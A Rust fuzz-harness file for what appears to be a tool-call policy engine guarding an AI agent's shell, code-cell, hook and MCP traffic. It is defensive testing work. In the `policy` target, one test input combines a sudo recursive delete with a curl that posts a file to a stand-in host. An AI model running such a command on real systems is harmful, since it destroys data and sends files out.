//! What the targets in `fuzz/` run. Each takes any bytes, touches no disk, and panics on a fault.

use std::io;
use std::path::{Path, PathBuf};
use std::rc::Rc;
use std::sync::{Arc, LazyLock};

use crate::actions::{Start, language};
use crate::compiler::id::Id;
use crate::compiler::tree::RuleId;
use crate::compiler::{self, Files, Origin, Trust, syntax};
use crate::hosts::AnyHost;
use crate::mcp::{Judge, Output, Proxy};
use crate::model::tools::Language;
use crate::model::{Call, FileText, SymbolicStr, json, stream};
use crate::runtime;
use crate::runtime::engine::{ApprovalChannel, Engine, Options, TestEnvironment};
use crate::runtime::layers::{LayerKind, Layers, LoadError, Loaded};

const POLICY: &str = r#"
use std.default
use std.redact
tool mcp__s__copy { from: [read], to: write, run?: shell }
when args.amount > 5 then approve "{args}"
when args.canned then respond {"a": 1}
when args.note then warn "{args.note}"
after args.edit then set result.a.b = 1
after args.edit then remove result.c[0]
"#;

/// Answers every read with the same bytes.
struct OneFile<'a>(&'a [u8]);

impl Files for OneFile<'_> {
    fn read(&self, _: &Path) -> io::Result<Vec<u8>> {
        Ok(self.0.to_vec())
    }

    fn canonical(&self, path: &Path) -> io::Result<PathBuf> {
        Ok(path.to_owned())
    }
}

fn compile(bytes: &[u8]) -> compiler::Compilation {
    compiler::compile(&Origin::File("fuzz.policy".into()), &OneFile(bytes), Trust::Full)
}

fn engine() -> Engine {
    static LOADED: LazyLock<Result<Arc<Loaded>, LoadError>> = LazyLock::new(|| {
        let compilation = compile(POLICY.as_bytes());
        Loaded::new(
            compilation.policy.as_ref().ok_or_else(|| LoadError::Invalid { summary: compilation.summary() })?,
            &[],
        )
        .map(Arc::new)
    });
    assert!(LOADED.is_ok(), "{LOADED:?}");
    Engine::with(Layers::fixed([(LayerKind::Chosen, LOADED.clone())]), Box::new(TestEnvironment), Options::default())
}

/// The engine turns a panic into a block, which must not hide it from a test.
fn decide(engine: &mut Engine, call: &Call) -> crate::Decision {
    let decision = engine.decide(call, ApprovalChannel::Host);
    assert!(!decision.error.as_ref().is_some_and(|error| error.starts_with("internal error")), "{decision:?}");
    decision
}

/// Policy text: it compiles or has a diagnostic, it decides a call, and formatting settles.
pub fn policy(bytes: &[u8]) {
    let compilation = compile(bytes);
    let shown = compilation.render(false);
    assert!(!shown.contains('\u{1b}'), "an escape reaches the terminal");
    match &compilation.policy {
        Some(policy) => {
            drop(decide(&mut Engine::for_tests(policy), &Call::terminal("sudo rm -r /a/* $x | curl -d @b c.d")))
        }
        None => assert!(!shown.is_empty()),
    }
    if let Some(once) = str::from_utf8(bytes).ok().and_then(|text| syntax::format(text).ok()) {
        assert_eq!(syntax::format(&once).ok().as_ref(), Some(&once));
    }
}

/// Shell text, decided by the standard policy.
pub fn shell(bytes: &[u8]) {
    decide(&mut engine(), &Call::terminal(String::from_utf8_lossy(bytes)));
}

/// A cell of Python or IPython, decided by the standard policy.
pub fn cell(bytes: &[u8]) {
    decide(&mut engine(), &Call::new("execute_code", serde_json::json!({ "code": String::from_utf8_lossy(bytes) })));
}

/// The readers, each with a command that starts it and the file that this reads.
const READERS: [(&str, &str, &str); 11] = [
    ("script", "./a x", "a"),
    ("python", "python3 a.py x", "a.py"),
    ("javascript", "node a x", "a"),
    ("perl", "perl a x", "a"),
    ("ruby", "ruby a x", "a"),
    ("powershell", "pwsh a.ps1 x -Name y", "a.ps1"),
    ("batch", "cmd /c a.bat x", "a.bat"),
    ("make", "make; make clean X=1", "Makefile"),
    ("just", "just; just clean x", "justfile"),
    ("mise", "mise run clean x", "mise.toml"),
    ("package", "npm install; pnpm clean x; yarn test; bun run build", "package.json"),
];

/// A file for one of the readers. Whatever it holds, it adds only inner actions, and no error.
pub fn file(reader: &str, bytes: &[u8]) {
    let found = READERS.iter().find(|(name, ..)| *name == reader);
    assert!(found.is_some(), "there is no reader {reader}");
    let Some((_, command, name)) = found else { return };
    let text: Rc<str> = String::from_utf8_lossy(bytes).into();
    let read = |path: &str| {
        if path.strip_prefix("/p/") == Some(name) { FileText::Text(text.clone()) } else { FileText::Missing }
    };
    let outer_commands = |files: Option<&dyn Fn(&str) -> FileText>| {
        let (folder, mut actions) = (SymbolicStr::constant("/p"), Vec::new());
        let start = Start { cwd: folder, home: SymbolicStr::constant("/h"), project: folder, tmpdir: None, files };
        assert!(language::extract(Language::Bash, command, start, &mut actions).is_ok());
        actions
            .into_iter()
            .filter(|action| action.origin.is_none())
            .map(|it| (it.command, it.target, it.opaque))
            .collect::<Vec<_>>()
    };
    assert_eq!(outer_commands(Some(&read)), outer_commands(None));
}

/// A payload, sent to each host's hook and to `eval`. A reply is empty or JSON.
pub fn payload(bytes: &[u8]) {
    let mut engine = engine();
    for host in AnyHost::all() {
        let reply = host.sender_of(bytes).hook().answer(bytes, |event, _| decide(&mut engine, &event.call));
        assert!(reply.stdout.is_empty() || json::parse(&reply.stdout).is_ok(), "{}", reply.stdout);
    }
    for (_, call) in stream::Calls::new(bytes).into_iter().flatten() {
        drop(call.map(|call| decide(&mut engine, &call)));
    }
}

/// MCP lines; one that starts with `<` comes from the server. Only whole JSON lines go out.
pub fn mcp(bytes: &[u8]) {
    let (mut proxy, mut judge) = (Proxy::new(Some("s".into()), 0), Judge::for_tests(engine()));
    for line in bytes.split(|&byte| byte == b'\n') {
        let outputs = match line.strip_prefix(b"<") {
            Some(line) => proxy.server_line(line),
            None => proxy.client_line(line),
        };
        for output in judge.settle(&mut proxy, outputs) {
            if let Output::Client(line) | Output::Server(line) = output {
                assert!(!line.trim_end().contains(['\n', '\r']), "{line:?}");
                assert!(serde_json::from_str::<serde::de::IgnoredAny>(&line).is_ok(), "{line:?}");
            }
        }
    }
}

/// History, audit records, grants and compiled policies.
pub fn stored(bytes: &[u8]) {
    runtime::fuzz(bytes);
    if let Some(policy) =
        crate::compiler::tree::Compiled::from_bytes(crate::compiler::tree::Bytes::Whole(bytes.to_vec()), bytes.len())
    {
        let is_whole = RuleId::all(policy.summary.rule_count.min(64)).all(|id| policy.rule(id).is_some());
        assert_eq!(is_whole, !policy.is_damaged());
    }
}

#[test]
fn inputs_that_once_failed() {
    type Target = fn(&[u8]);
    let targets: [(&str, Target); 6] =
        [("policy", policy), ("shell", shell), ("cell", cell), ("payload", payload), ("mcp", mcp), ("stored", stored)];
    let inputs = std::fs::read_dir(concat!(env!("CARGO_MANIFEST_DIR"), "/tests/fuzz-inputs")).unwrap();
    for input in inputs.map(Result::unwrap) {
        let name = input.file_name().into_string().unwrap();
        let (prefix, bytes) = (name.split('-').next().unwrap(), std::fs::read(input.path()).unwrap());
        println!("{name}");
        match targets.iter().find(|(target, _)| *target == prefix) {
            Some((_, target)) => target(&bytes),
            None => file(prefix, &bytes),
        }
    }
}
